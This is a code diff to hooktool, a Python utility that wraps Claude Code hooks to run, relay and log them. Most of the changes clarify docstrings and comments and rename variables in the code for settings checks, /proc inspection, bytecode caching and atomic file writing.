 SURE_SETTINGS: Json = {
     "$schema": ("https://json.schemastore.org/claude-code-settings.json",),
@@ -4856,30 +5266,32 @@ SURE_SETTINGS: Json = {
     "enabledMcpjsonServers": [str],
     "disabledMcpjsonServers": [str],
 }
+# A hook skips itself only on events whose matchers test one of these payload fields, or none.
 SURE_SUBJECTS = ("", "tool_name", "source", "agent_type")
 
 
 def is_surely_loaded(file: SettingsFile, since: float) -> bool:
-    """Whether the client surely has this file loaded: it is plain, and older than `since`.
+    """Whether Claude Code, started at the time `since`, has certainly loaded this settings file.
 
-    The client may not yet have noticed a change during the session, or may have refused it.
+    The file must be small, fit SURE_SETTINGS, and be older than the session. Claude Code may not
+    yet have noticed a change during the session, or may have refused it.
     """
     paths = [file.path]
-    if parent(file.path) != config_dir():
+    if parent(file.path) != config_dir():  # not the user-scope file
         project_folder = f"{start_dir()}/.claude"
         if parent(real_path(file.path)) != project_folder:
             return False
         paths.append(project_folder)  # it may have been moved into place with the file in it
-    changes = [posix.stat(path).st_ctime for path in paths]
-    changes.append(posix.lstat(file.path).st_ctime)  # if the file is a link, that of the link
-    if max(changes) >= since or posix.stat(file.path).st_size > MAX_SETTINGS // 8:
+    ctimes = [posix.stat(path).st_ctime for path in paths]
+    ctimes.append(posix.lstat(file.path).st_ctime)  # if the file is a link, that of the link
+    if max(ctimes) >= since or posix.stat(file.path).st_size > MAX_SETTINGS // 8:
         return False
     data = parse_json(file.text)
     return has_only(data, SURE_SETTINGS) and not any(hook_flaws(data["hooks"]))
 
 
 def has_only(value: Any, kind: Any) -> bool:
-    """Like `is_of_kind`, but a key that is not known does not fit."""
+    """Like `is_of_kind`, but an object must not have any key that `kind` does not list."""
     if isinstance(kind, dict) and isinstance(value, dict):
         other_kind = kind.get("*", ())  # nothing fits the empty tuple
         return all(has_only(value[key], kind.get(key, other_kind)) for key in value)
@@ -4889,26 +5301,30 @@ def has_only(value: Any, kind: Any) -> bool:
 
 
 def process_facts(pid: str) -> list[bytes]:
-    """Return the fields of /proc/PID/stat, from the state on."""
+    """Return the fields of /proc/PID/stat that follow the program's name; the state is first."""
     return (read_file(f"/proc/{pid}/stat") or b"").rpartition(b")")[2].split()
 
 
 def client_start_time(shell: str) -> float:
-    """Return the client's start time, if it started this shell and loads all settings; else 0."""
+    """Return the Unix time at which Claude Code started, or 0 if we cannot rely on its settings.
+
+    `shell` is the pid of the hook's shell. The result is 0 unless Claude Code is that shell's
+    parent, runs in a terminal or with -p, and was started without --setting-sources.
+    """
     parent_field, start_field = 1, 19
-    client = getenv("CLAUDE_PID")
-    if process_facts(shell)[parent_field].decode() != client:
+    client_pid = getenv("CLAUDE_PID")
+    if process_facts(shell)[parent_field].decode() != client_pid:
         return 0
     is_plain_session = getenv("CLAUDE_CODE_ENTRYPOINT") in ("cli", "sdk-cli")
     if not is_plain_session or not getenv("AI_AGENT").startswith("claude-code_"):
         return 0
-    arguments = read_file(f"/proc/{client}/cmdline") or b""
+    arguments = read_file(f"/proc/{client_pid}/cmdline") or b""
     # A process that sets its title overwrites its arguments, which then no longer end in one NUL.
     is_retitled = arguments.endswith(b"\0\0") or not arguments.endswith(b"\0")
     if is_retitled or b"--setting-sources" in arguments:
         return 0
-    booted = time.time() - time.clock_gettime(time.CLOCK_BOOTTIME)
-    return booted + int(process_facts(client)[start_field]) / posix.sysconf("SC_CLK_TCK")
+    boot_time = time.time() - time.clock_gettime(time.CLOCK_BOOTTIME)
+    return boot_time + int(process_facts(client_pid)[start_field]) / posix.sysconf("SC_CLK_TCK")
 
 
 def peek_payload(stdin: int) -> Json:
@@ -4922,10 +5338,13 @@ def peek_payload(stdin: int) -> Json:
 
 
 def twin_runs(form: Form, settings: list[SettingsFile], shell: str, stdin: int) -> bool:
-    """Whether the client surely runs another spelling of this command on this very occasion."""
+    """Whether Claude Code is sure to run a twin of this wrapped hook for the current event.
+
+    `shell` is the pid of the hook's shell, and `stdin` the socket that holds the payload.
+    """
     for twin in form.twin_texts():
-        is_suspected = any(file.may_hold(twin) for file in settings)
-        if is_suspected and is_twin_sure_to_run(form.text, twin, settings, shell, stdin):
+        may_be_registered = any(file.may_hold(twin) for file in settings)
+        if may_be_registered and is_twin_sure_to_run(form.text, twin, settings, shell, stdin):
             return True
     return False
 
@@ -4933,9 +5352,10 @@ def twin_runs(form: Form, settings: list[SettingsFile], shell: str, stdin: int) 
 def is_twin_sure_to_run(
     text: str, twin: str, settings: list[SettingsFile], shell: str, stdin: int
 ) -> bool:
-    """Whether this twin is sure to run on the occasion that is firing now."""
+    """Whether the command `twin` is sure to run now, so that the wrapped `text` need not."""
     started = client_start_time(shell)
-    if not started or getenv("CLAUDE_PLUGIN_ROOT"):  # a skill's copy always runs apart
+    # CLAUDE_PLUGIN_ROOT marks a skill's hook, which is never merged with a copy in the settings.
+    if not started or getenv("CLAUDE_PLUGIN_ROOT"):
         return False
     payload = peek_payload(stdin)
     if not is_same_hook(text, twin, settings, payload):
@@ -4944,15 +5364,22 @@ def is_twin_sure_to_run(
 
 
 def is_same_hook(text: str, twin: str, settings: list[SettingsFile], payload: Json) -> bool:
-    """Whether both texts run on this occasion, with the same fields in every copy."""
+    """Whether the handlers of `text` and `twin` that fit the payload differ only in their command.
+
+    False if none has the command `text`, or if they have an `if` condition.
+    """
     event = payload["hook_event_name"]
     if subject_field(event) not in SURE_SUBJECTS or event.startswith("Worktree"):
-        return False  # for a worktree, silence is an answer
-    ours, twins = [], []
+        return False  # on a Worktree event, even exiting silently counts as an answer
+    our_handlers, twin_handlers = [], []
     for file in settings:
-        ours += file.handlers(text, payload)
-        twins += file.handlers(twin, payload)
-    return bool(ours) and "if" not in ours[0] and all(each == ours[0] for each in ours + twins)
+        our_handlers += file.handlers(text, payload)
+        twin_handlers += file.handlers(twin, payload)
+    return (
+        bool(our_handlers)
+        and "if" not in our_handlers[0]
+        and all(handler == our_handlers[0] for handler in our_handlers + twin_handlers)
+    )
 
 
 # --- Bytecode ---
@@ -4976,11 +5403,13 @@ SELDOM_CALLED = (
     "search_folder",
     "write_disposable",
 )
+# The source of a stub for a SELDOM_CALLED function. Loading THE_REST replaces the stub with the
+# real function, which the stub then calls.
 STAND_IN = "def {0}(*args):\n exec(marshal.loads(THE_REST), globals())\n return {0}(*args)\n"
 
 
 def runtime_statements(source: bytes) -> list[Any]:
-    """Parse the first two parts of this file, and strip their annotations."""
+    """Return the AST statements of this file's Client and Runtime parts, without annotations."""
     import ast
 
     tree = ast.parse(source.partition(b"\n# ======== Files")[0])
@@ -4995,9 +5424,10 @@ def runtime_statements(source: bytes) -> list[Any]:
 
 
 def names_within(node: Any) -> list[str]:
+    """List every variable name that occurs in an AST node."""
     import ast
 
-    return [each.id for each in ast.walk(node) if isinstance(each, ast.Name)]
+    return [child.id for child in ast.walk(node) if isinstance(child, ast.Name)]
 
 
 def names_defined(statement: Any) -> list[str]:
@@ -5012,7 +5442,11 @@ def names_defined(statement: Any) -> list[str]:
 
 
 def always_needed(statements: list[Any]) -> list[Any]:
-    """Pick the imports, and all that `launched` reaches without a function in SELDOM_CALLED."""
+    """Return the statements to load on every firing, in their original order.
+
+    These are the imports, and every definition that `launched` refers to, directly or not, without
+    going through a function in SELDOM_CALLED.
+    """
     definitions = {}
     for statement in statements:
         definitions.update(dict.fromkeys(names_defined(statement), statement))
@@ -5026,6 +5460,7 @@ def always_needed(statements: list[Any]) -> list[Any]:
 
 
 def compiled(statements: list[Any]) -> Any:
+    """Compile AST statements to a code object without docstrings, asserts or line numbers."""
     import ast
 
     module = ast.Module(statements, type_ignores=[])
@@ -5042,14 +5477,14 @@ def without_lines(code: Any) -> Any:
 
 
 def compile_runtime(source: bytes) -> Any:
-    """Compile the runtime, with stand-ins that load THE_REST when it is first needed."""
+    """Compile the runtime to a code object, with stubs that load THE_REST on first use."""
     import ast
 
     statements = runtime_statements(source)
-    first = always_needed(statements)
-    rest = marshal.dumps(compiled([each for each in statements if each not in first]))
-    stand_ins = f"THE_REST = {rest!r}\n" + "".join(map(STAND_IN.format, SELDOM_CALLED))
-    return compiled(first + ast.parse(stand_ins).body)
+    eager = always_needed(statements)
+    rest = marshal.dumps(compiled([node for node in statements if node not in eager]))
+    stubs = f"THE_REST = {rest!r}\n" + "".join(map(STAND_IN.format, SELDOM_CALLED))
+    return compiled(eager + ast.parse(stubs).body)
 
 
 def as_pyc(body: bytes) -> bytes:
@@ -5061,25 +5496,31 @@ def as_pyc(body: bytes) -> bytes:
 
 
 def write_bytecode(source: bytes, path: str) -> None:
+    """Compile the runtime to a .pyc file at `path`, if its folder is writable."""
     if posix.access(parent(path), posix.W_OK):
         write_disposable(path, as_pyc(marshal.dumps(compile_runtime(source))))
 
 
 def renew_bytecode(source: bytes) -> None:
-    """The launcher calls this when it finds the bytecode damaged, or made by another Python."""
+    """Rebuild runtime.pyc. The launcher calls this if it is damaged or from another Python."""
     write_bytecode(source, our_path("runtime.pyc"))
 
 
 # --- Wrapper ---
 # The launcher starts Python, which calls `launched`. That runs the hook and records the firing.
 
-# The hook's own shell sources this. It runs Python as a child and listens on a private pipe. Until
-# Python says "started", any failure at all falls through to the original command; afterwards the
-# shell ends as the hook did. After "aside" the shell becomes the bare hook, in the same process.
+# The hook's own shell sources this script. The script runs Python as a child, and captures Python's
+# stdout in $hooktool_said. Until Python prints "started", any failure at all falls through to the
+# original command; afterwards the shell exits with the hook's status. After "aside" the shell execs
+# the bare hook, in the same process.
+# - The hook's real stdin, stdout and stderr reach Python as descriptors 7, 8 and 9.
+# - The arguments from `$$` on are passed through `launched` to `Shell`.
+# - %(python)s is the path of Python, and %(source)s the hash of the installed hooktool.py.
 # - The braces make a truncated file a syntax error, which `command .` survives.
 # - The traps keep the shell alive while the hook handles a signal sent to the group.
-# - The bytecode is hashed before it is trusted. If it is damaged or another Python's, the second
-#   program, which is only then compiled, makes it again from the hashed source.
+# - The first Python program checks the bytecode's hash, and then runs the bytecode. If the hash is
+#   wrong (damage, or another Python), it runs the second program, which checks the hash of the
+#   source, runs the source, and rebuilds the bytecode.
 LAUNCHER = """\
 {
 # Written by `hooktool install`. Without this file, every wrapped hook simply runs.
@@ -5110,24 +5551,28 @@ case $hooktool_said in "hooktool-aside "*" #") eval "exec ${hooktool_said#* }" ;
 unset hooktool_signal hooktool_said
 }
 """
-TO_LAUNCHER, HOOK_STDIN, HOOK_STDOUT, HOOK_STDERR = 1, 7, 8, 9
+TO_LAUNCHER, HOOK_STDIN, HOOK_STDOUT, HOOK_STDERR = 1, 7, 8, 9  # file descriptors
 # What Python may tell the launcher. After anything else, the shell runs the command itself.
-#   hooktool-started STATUS     the hook has run, and ended so; a negative status is a signal
+#   hooktool-started STATUS     the hook ran and exited with STATUS; negative for a signal
 #   hooktool-started            Python died while the hook was running
 #   hooktool-aside COMMAND #    exec this in place of the shell
 STARTED = b"hooktool-started"
 CANCEL_STARTED = b"-not"  # after STARTED, if the hook could not be started after all
 KILL_GRACE = 1  # seconds; the client's SIGKILL comes after 1.5, and the record must be out by then
-PAYLOAD_WAIT = 0.25  # seconds
+PAYLOAD_WAIT = 0.25  # seconds to wait for the payload, if the hook exits before it arrives
 WATCH_COMMAND = "python3 -I -S ~/.claude/hooktool/hooktool.py watch 2>/dev/null || true"
+# Reasons for `note_unrecorded`, as shown to the user.
 RUNS_AS_TWIN = "a copy of it that is not wrapped in the same way ran in its place"
 SKIPPED = "it runs unrecorded, as --skip asked"
 
-MANUAL_SCOPE = "manual"  # the scope of `run`
+MANUAL_SCOPE = "manual"  # the scope logged for `hooktool run`
 
 
 def index_key(event: str) -> str:
-    """Return an event's key in frontmatter.json. An agent's Stop hook fires as either stop."""
+    """Return an event's key in frontmatter.json.
+
+    Stop and SubagentStop share a key, because an agent's Stop hook may fire as either event.
+    """
     return "Stop" if event in STOP_EVENTS else event
 
 
@@ -5153,27 +5598,34 @@ class Recorder:
         self.registered: list[tuple[str, Registration]] = []
         for file in settings:
             if "hooktool" in file.text:
-                self.registered += [(file.scope, each) for each in file.registrations(form.text)]
+                self.registered += [(file.scope, entry) for entry in file.registrations(form.text)]
 
     def registration(self, event: str, payload: Json) -> tuple[str | None, Json]:
-        """Return the scope and the handler's fields of the registration that is firing."""
-        skill = getenv("CLAUDE_PLUGIN_ROOT")
+        """Return (scope, handler) for the registration that is firing.
+
+        The settings files are tried before frontmatter, except for a skill's hook. The scope is
+        None and the handler is empty where they cannot be determined.
+        """
+        skill_folder = getenv("CLAUDE_PLUGIN_ROOT")
         scope = None
-        if skill and exists(f"{skill}/SKILL.md"):
-            scope = f"skill:{basename(skill)}"
-        elif found := self.in_settings(event, payload.get(subject_field(event))):
-            return found
+        if skill_folder and exists(f"{skill_folder}/SKILL.md"):
+            scope = f"skill:{basename(skill_folder)}"
+        elif from_settings := self.in_settings(event, payload.get(subject_field(event))):
+            return from_settings
         # `install` notes the handlers in frontmatter as index[tag][hook id][scope][event].
         index = json_or_none(read_text(our_path("frontmatter.json")))
         scopes = {}
-        for tag in ("", self.record_fields["tag"]):  # the user's own, then this project's
+        for tag in ("", self.record_fields["tag"]):  # the user scope, then this project
             scopes.update(as_dict(dig(index, tag, self.record_fields["id"])))
         scope = scope or frontmatter_scope(scopes, payload)
         return scope, as_dict(dig(scopes, scope or "", index_key(event)))
 
     def in_settings(self, event: str, subject: Any) -> tuple[str, Json] | None:
-        """Pick the last copy whose matcher fits or, if none seems to, the last of all."""
-        copies = [(scope, each) for scope, each in self.registered if each.event == event]
+        """Return (scope, handler) for this command in the settings; None if the event has none.
+
+        Of several copies, pick the last whose matcher accepts `subject`, or else the last of all.
+        """
+        copies = [(scope, entry) for scope, entry in self.registered if entry.event == event]
         if not copies:
             return None
         if len(copies) > 1 and isinstance(subject, str):
@@ -5195,6 +5647,7 @@ class Recorder:
         if verdict.fault:
             name_the_program(verdict.fault, self.command, self.env, current_folder())
         is_notable = verdict.fault or verdict.effect != "pass"
+        # The call's id follows the tool's input, so a large payload was not parsed that far.
         if is_notable and "tool_name" in payload and "tool_use_id" not in payload:
             payload["tool_use_id"] = last_call_id(payload_start(process, stdin, MAX_KEPT))
         if verdict.fault or (event in GUARD_EVENTS and verdict.effect != "pass"):
@@ -5212,7 +5665,10 @@ def payload_of(process: Process, stdin: int) -> Json:
 
 
 def frontmatter_scope(scopes: Json, payload: Json) -> str | None:
-    """Pick the scope that is firing, of those in which `install` found the command."""
+    """Return the scope of the frontmatter hook that is firing, such as "agent:NAME", or None.
+
+    `scopes` has a key for each scope in which `install` found the command.
+    """
     agent = payload.get("agent_type")
     if agent and (f"agent:{agent}" in scopes or payload.get("agent_id") or not scopes):
         return f"agent:{agent}"
@@ -5222,7 +5678,10 @@ def frontmatter_scope(scopes: Json, payload: Json) -> str | None:
 
 
 def payload_start(process: Process, stdin: int, size: int) -> bytes:
-    """Return the first `size` bytes of the payload, reading them now if the hook did not."""
+    """Return the start of the payload: at least `size` bytes, if that many are available.
+
+    If the hook has exited without reading that much, the rest is read from `stdin` now.
+    """
     stream = process.stdin
     if not stream.is_open and process.status is not None and not posix.isatty(stdin):
         stream.source = stdin
@@ -5233,11 +5692,12 @@ def payload_start(process: Process, stdin: int, size: int) -> bytes:
 
 
 def read_unread(process: Process, size: int) -> None:
-    """Read the part of the payload that the hook left unread."""
+    """Read payload that the hook left unread into `process.stdin`, until it has `size` bytes."""
     stream = process.stdin
     while stream.size < size:
         if stream.chunks and stream.chunks[-1].endswith(b"}\n"):  # the payload is whole
             break
+        # Wait long only for a payload that has not begun to arrive, and never after a kill.
         max_seconds = 0.05 if stream.size or process.killed else LEFTOVER_SECONDS
         readable, _, _ = process.select([stream.source], [], [], max_seconds)
         if not readable or not stream.read():
@@ -5245,7 +5705,10 @@ def read_unread(process: Process, size: int) -> None:
 
 
 def relay_and_record(process: Process, recorder: Recorder | None, stdin: int) -> int:
-    """Relay a started hook's streams, record its firing, and return its status without delay."""
+    """Relay a started hook's streams, log the firing, and return the hook's exit code.
+
+    This does not wait for the hook's surviving children; `relay_for_leftovers` serves those.
+    """
     process.wait(until_killed=True)
     process.wait(KILL_GRACE)  # if it was signalled, it may still clean up and exit
     if process.status is not None:
@@ -5265,10 +5728,11 @@ def relay_and_record(process: Process, recorder: Recorder | None, stdin: int) ->
 
 
 def relay_for_leftovers(process: Process, recorder: Recorder | None, stdin: int) -> None:
-    """Keep relaying for the children that a hook has left, which may yet answer.
+    """Keep relaying for a hook's surviving children, which may still print an answer.
 
-    A fork of this process stays for them, so that this one can end. If the fork fails, this one
-    listens for as long as the client would have.
+    A forked process does the relaying, so that this process can exit. If the fork fails, this
+    process listens for as long as Claude Code would. If `recorder` is given, the firing is logged
+    after the late output has been read.
     """
     pid = attempt(posix.fork)  # None if it fails
     if pid:
@@ -5285,7 +5749,7 @@ def relay_for_leftovers(process: Process, recorder: Recorder | None, stdin: int)
 
 
 def initial_environment(pid: str) -> dict[bytes, bytes] | None:
-    """Return a process's environment before its shell or Python added to it. None without /proc."""
+    """Return the environment that a process was started with, or None without /proc."""
     block = attempt(read_file, f"/proc/{pid}/environ")
     if not block:
         return None
@@ -5293,7 +5757,11 @@ def initial_environment(pid: str) -> dict[bytes, bytes] | None:
 
 
 class Shell:
-    """The shell that the client started for a hook: from /proc, else from what bash tells us."""
+    """The shell process that Claude Code started for a hook: its program, argv and environment.
+
+    These come from /proc. Without /proc they are rebuilt from the arguments, which the launcher
+    takes from $$, $0, $BASH, $BASH_EXECUTION_STRING, $SHLVL and $LC_CTYPE.
+    """
 
     def __init__(
         self,
@@ -5315,26 +5783,31 @@ class Shell:
             if not self.program.startswith("/"):
                 self.program = posix.readlink(f"/proc/{pid}/exe")
             self.env = env
-        at = self.argv.index("-c") + 1
-        self.form = ShellForm(self.argv[at])
-        self.bare_argv = [*self.argv[:at], self.form.command, *self.argv[at + 1 :]]
+        index = self.argv.index("-c") + 1
+        self.form = ShellForm(self.argv[index])
+        # The same argv, with our prefix removed from the command.
+        self.bare_argv = [*self.argv[:index], self.form.command, *self.argv[index + 1 :]]
 
     def become_bare(self) -> None:
         """Have the launcher exec a new shell on the bare command.
 
-        A shell with one command may exec it, but not after our prefix, and a hook could tell.
+        A shell that is given a single command may exec it without forking. After our prefix it
+        would fork, and the hook could notice the extra parent process.
         """
         if self.argv[0].startswith("/"):
-            words = ["'" + word.replace("'", "'\\''") + "'" for word in self.bare_argv]
-            write_all(TO_LAUNCHER, encode_path(f"hooktool-aside {' '.join(words)} #"))
+            quoted_words = ["'" + word.replace("'", "'\\''") + "'" for word in self.bare_argv]
+            write_all(TO_LAUNCHER, encode_path(f"hooktool-aside {' '.join(quoted_words)} #"))
 
 
 def environment_before_bash(shlvl: str, lc_ctype: str) -> dict[bytes, bytes]:
-    """Work out the hook's environment where there is no /proc, as on macOS."""
+    """Rebuild the hook's environment by undoing what bash and Python changed in ours.
+
+    This is for systems without /proc, such as macOS.
+    """
     env = dict(posix.environ)
     if b"BASH_EXECUTION_STRING" in env:
         raise ExpectedError("the command text was inherited, so it may not be this hook's")
-    env[b"SHLVL"] = b"%d" % (int(shlvl) - 1)
+    env[b"SHLVL"] = b"%d" % (int(shlvl) - 1)  # bash added 1
     env.pop(b"LC_CTYPE", None)  # Python may have set it
     if lc_ctype:  # the launcher gives "=VALUE" if it was set, even to nothing
         env[b"LC_CTYPE"] = encode_path(lc_ctype[1:])
@@ -5342,15 +5815,18 @@ def environment_before_bash(shlvl: str, lc_ctype: str) -> dict[bytes, bytes]:
 
 
 def note_unrecorded(command: str, reason: str) -> None:
-    """Leave word that a hook ran without us, so that it is called unmeasured, and not dead."""
+    """Save why a hook ran unrecorded, so that the report calls it unmeasured and not dead."""
     name = f"{digest(command)}.{project_tag(start_dir())}"
     write_disposable(our_path(f"aside/{name}"), reason.encode())
 
 
 def has_payload_appended(form: Form, settings: list[SettingsFile]) -> bool:
-    """Whether another program is running this hook, with its input in a here-document."""
-    front, brace, body = form.command.rpartition("\n{")
-    if not (brace and "<<" in front and '"hook_event_name"' in body):
+    """Whether another program is running this hook, with the payload appended as a here-document.
+
+    A command that is registered in the settings with such a here-document does not count.
+    """
+    before_json, brace, json_body = form.command.rpartition("\n{")
+    if not (brace and "<<" in before_json and '"hook_event_name"' in json_body):
         return False
     return not any(file.registrations(form.text) for file in settings)
 
@@ -5358,15 +5834,16 @@ def has_payload_appended(form: Form, settings: list[SettingsFile]) -> bool:
 def is_skipped_here(command: str) -> bool:
     """Whether this user gave --skip for a hook. A teammate's commit may have wrapped it anyway."""
     skipped = read_text(our_path("skipped.json"))
-    if len(skipped) <= len("{}"):
+    if len(skipped) <= len("{}"):  # nothing is skipped, so avoid parsing
         return False
-    tags = "", project_tag(start_dir())
+    tags = "", project_tag(start_dir())  # the user scope, and this project
     return any(dig(json_or_none(skipped), tag, digest(command)) for tag in tags)
 
 
 def preview_of(shell: Shell) -> Preview:
+    """Return the Preview of the hook that a shell was started for."""
     command = shell.form.command
-    if command == WATCH_COMMAND:
+    if command == WATCH_COMMAND:  # our own hook, whose script need not be inspected
         return Preview(hook_name(command))
     if is_skipped_here(command):
         return Preview("", why_bare=SKIPPED)
@@ -5374,12 +5851,16 @@ def preview_of(shell: Shell) -> Preview:
 
 
 def run_rules(shell: Shell, scope: str) -> int | None:
-    """Apply the rules in this process. Return None if the hook is another version's to answer."""
+    """Apply the rules in this process, which saves starting a second Python, and return 0.
+
+    Return None if the hook's command, or the project's copy of hooktool.py, is from another
+    version. The shell then runs the command itself.
+    """
     if shell.form.command != check_command(scope):
         return None
     if scope == "project":
-        ours = read_file(our_path("hooktool.py"))
-        if not ours or ours != read_file(f"{start_dir()}/{PROJECT_COPY}"):
+        installed_source = read_file(our_path("hooktool.py"))
+        if not installed_source or installed_source != read_file(f"{start_dir()}/{PROJECT_COPY}"):
             return None
     posix.write(TO_LAUNCHER, STARTED)
     apply_rules(scope, HOOK_STDIN, HOOK_STDOUT, shell.env)
@@ -5387,7 +5868,7 @@ def run_rules(shell: Shell, scope: str) -> int | None:
 
 
 def run_hook(shell: Shell) -> int | None:
-    """Run and record a hook, and return its status. None means that the shell is to run it."""
+    """Run and record a hook, and return its exit code, or None if the shell must run it."""
     form = shell.form
     settings = load_settings(start_dir())
     if has_payload_appended(form, settings):
@@ -5413,7 +5894,7 @@ def run_hook(shell: Shell) -> int | None:
 
 
 def run_manually(command: str, env: Mapping[bytes, bytes]) -> int:
-    """Record a command that no client started, on our own streams and under a scope of its own."""
+    """Run and record a command for `hooktool run`, on our own streams. Return its exit code."""
     env = {b"CLAUDE_PROJECT_DIR": encode_path(project_root(current_folder())), **env}
     preview = Preview(hook_name(command))
     process = Process((0, posix.dup(1), posix.dup(2)))
@@ -5425,7 +5906,11 @@ def run_manually(command: str, env: Mapping[bytes, bytes]) -> int:
 
 
 def launched(*shell_facts: str) -> None:
-    """Run the hook that the launcher was sourced for. This is the wrapper's entry point."""
+    """Run the hook that the launcher was sourced for. This is the wrapper's entry point.
+
+    `shell_facts` are the arguments of `Shell`. If the hook was handled here, this reports its exit
+    code to the launcher and exits. Otherwise it returns, and the shell runs the hook.
+    """
     shell = Shell(*shell_facts)
     if not shell.form.is_wrapped:
         return
@@ -5442,6 +5927,7 @@ def launched(*shell_facts: str) -> None:
 
 
 def keep_bytecode(source: bytes, path: str) -> None:
+    """Write the runtime's bytecode into ~/.cache/hooktool, creating the folders if needed."""
     for folder in (parent(parent(path)), parent(path)):
         attempt(posix.mkdir, folder, 0o700)
     write_bytecode(source, path)
@@ -5459,19 +5945,19 @@ def quick_start(source: bytes, scope: str) -> None:
 
     if b"sys.exit(main())" not in source[-40:]:
         sys.exit("hooktool.py is cut short")
-    key = sys.hexversion & ~0xFF00  # as in `bytecode_hash`
-    name = source_hash(key, source).hex().encode()
+    hash_key = sys.hexversion & ~0xFF00  # as in `bytecode_hash`
+    cache_name = source_hash(hash_key, source).hex().encode()
     home = posix.environ.get(b"HOME", b"")
     if not home.startswith(b"/"):
         home = b"/dev/null"  # nothing below it can be read or written
-    path = b"%s/.cache/hooktool/%s" % (home, name)
+    path = b"%s/.cache/hooktool/%s" % (home, cache_name)
     try:
         with open(posix.open(path, posix.O_NONBLOCK), "rb") as file:
             pyc = file.read() or b""
     except OSError:
         pyc = b""
     saved_hash, body = pyc[8:16], pyc[16:]  # as `as_pyc` lays them out
-    is_cached = saved_hash == source_hash(key, body)
+    is_cached = saved_hash == source_hash(hash_key, body)
     runtime: dict[str, Any] = {}
     if is_cached:
         exec(marshal.loads(body), runtime)
@@ -5529,7 +6015,7 @@ def printable(text: object) -> str:
     shown = str(text)
     if shown.isprintable():
         return shown
-    return "".join(each if each.isprintable() else ascii(each)[1:-1] for each in shown)
+    return "".join(char if char.isprintable() else ascii(char)[1:-1] for char in shown)
 
 
 def warn(message: object) -> None:
@@ -5544,6 +6030,7 @@ def progress(message: str = "") -> None:
 
 
 def tilde_path(path: object) -> str:
+    """Return a path for display, with the home folder written as `~`."""
     home = getenv("HOME").rstrip("/")
     if home and f"{path}/".startswith(f"{home}/"):
         return "~" + str(path).removeprefix(home)
@@ -5566,12 +6053,14 @@ def how_to_run(arguments: str) -> str:
 
 
 def error_text(error: Exception) -> str:
+    """Return an exception's message, in the form `PATH: cause` for an error about a file."""
     if isinstance(error, OSError) and error.filename:
         return f"{tilde_path(error.filename)}: {error.strerror}"
     return str(error)
 
 
 def plural(number: int, noun: str) -> str:
+    """Return a count with its noun: "1 hook", "1,200 hooks"."""
     if number == 1:
         return f"{number:,} {noun}"
     return f"{number:,} {noun}s"
@@ -5587,10 +6076,12 @@ def first_few(items: Iterable[str], limit: int | None = 4) -> str:
 
 
 def date_and_time(seconds: float) -> str:
+    """Format a Unix time like "5 Jan 09:30 UTC"."""
     return time.strftime("%d %b %H:%M UTC", time.gmtime(seconds)).lstrip("0")
 
 
 def day_of(seconds: float) -> str:
+    """Format a Unix time like "5 Jan", in UTC."""
     return time.strftime("%d %b", time.gmtime(seconds)).lstrip("0")
 
 
@@ -5599,18 +6090,22 @@ def unique(items: Iterable[Item]) -> list[Item]:
 
 
 def interleaved(lanes: Iterable[Iterable[Item]]) -> Iterator[Item]:
-    """Yield the first item of each lane, then the second of each, and so on."""
+    """Yield the first item of each iterable, then the second of each, and so on.
+
+    Falsy items are dropped, along with the padding of the shorter iterables.
+    """
     return filter(None, chain.from_iterable(zip_longest(*lanes)))
 
 
 # --- Safe files ---
 
-LOCK_WAIT = 10
+LOCK_WAIT = 10  # seconds
+# The name of one of our temporary files, .NAME.PID.hooktool-tmp. The group captures the pid.
 LEFTOVER_NAME = re.compile(r".*\.(\d{1,9})\.hooktool-tmp", re.DOTALL)
 
 
 def read_or_empty(path: object, limit: int = MAX_FILE) -> bytes:
-    """Return a file's bytes, or none if it is missing, unreadable or past the limit."""
+    """Return a file's bytes, or b"" if it is missing, unreadable or larger than `limit`."""
     try:
         return read_file(str(path), limit) or b""
     except (OSError, ValueError):  # a ValueError is a name that no file can have
@@ -5618,7 +6113,7 @@ def read_or_empty(path: object, limit: int = MAX_FILE) -> bytes:
 
 
 def read_json(path: object) -> Json:
-    """Return the object in a file of ours or the client's; empty if it cannot be read."""
+    """Return the JSON object in a file, or {} if the file cannot be read or holds no object."""
     try:
         return as_dict(parse_json(decode(read_or_empty(path, MAX_KEPT))))
     except ValueError:
@@ -5626,6 +6121,7 @@ def read_json(path: object) -> Json:
 
 
 def names_in(folder: object) -> list[str]:
+    """List a folder's entries in sorted order; empty if the folder cannot be read."""
     try:
         return sorted(os.listdir(str(folder)))
     except OSError:
@@ -5640,6 +6136,7 @@ def status_of(path: object, follow_symlinks: bool = True) -> os.stat_result | No
 
 
 def changed_at(path: object) -> float:
+    """Return a file's ctime in seconds, or 0 if the file is missing."""
     return file_state(str(path))[0] / 1e9
 
 
@@ -5650,6 +6147,7 @@ def sha256(data: bytes) -> str:
 
 
 def private_folder(name: str = "") -> Path:
+    """Return ~/.claude/hooktool or a subfolder of it, creating it with mode 700 if needed."""
     Path(our_path()).parent.mkdir(exist_ok=True)
     for folder in (our_path(), our_path(name)):
         Path(folder).mkdir(mode=0o700, exist_ok=True)
@@ -5658,9 +6156,9 @@ def private_folder(name: str = "") -> Path:
 
 @contextlib.contextmanager
 def locked(name: str = "lock") -> Iterator[None]:
-    """Keep other hooktools out; it binds nobody else.
+    """Hold a lock against other hooktool processes. Other programs ignore the lock.
 
-    The file is never unlinked, or two could hold a lock each.
+    The lock file is never deleted, or two processes could each lock a different file.
     """
     path = private_folder() / name
     try:
@@ -5690,10 +6188,10 @@ def try_lock(fd: int) -> bool:
 def write_atomically(
     path: Path, data: bytes, mode: int = 0o600, before_rename: Callable[[], None] | None = None
 ) -> None:
-    """Write beside the target, sync, and rename: a reader finds the old content or the new.
+    """Write a temporary file, fsync it and rename it, so that no reader sees partial content.
 
-    `before_rename` runs just before the rename. It narrows the window for an outside writer; it
-    cannot close it.
+    `before_rename` runs just before the rename, and may raise if another program has changed the
+    file. That narrows the race with such a writer, but cannot remove it.
     """
     temporary = path.with_name(f".{path.name[:100]}.{os.getpid()}.hooktool-tmp")
     remove_leftovers(path.parent)
@@ -5716,21 +6214,23 @@ def write_atomically(
 
 
 def copy_owner(path: Path, fd: int) -> None:
+    """Give the open file `fd` the group of `path`, and its owner too if we are root."""
     with contextlib.suppress(OSError):
         old = path.lstat()
         os.fchown(fd, old.st_uid if os.geteuid() == 0 else -1, old.st_gid)
 
 
 def remove_leftovers(folder: Path) -> None:
-    """Remove the temporary files of hooktools that were killed."""
+    """Remove the temporary files left in a folder by hooktool processes that were killed."""
     for name in os.listdir(folder):
-        found = name.endswith(".hooktool-tmp") and LEFTOVER_NAME.fullmatch(name)
-        if found and not is_another_process(int(found[1])):
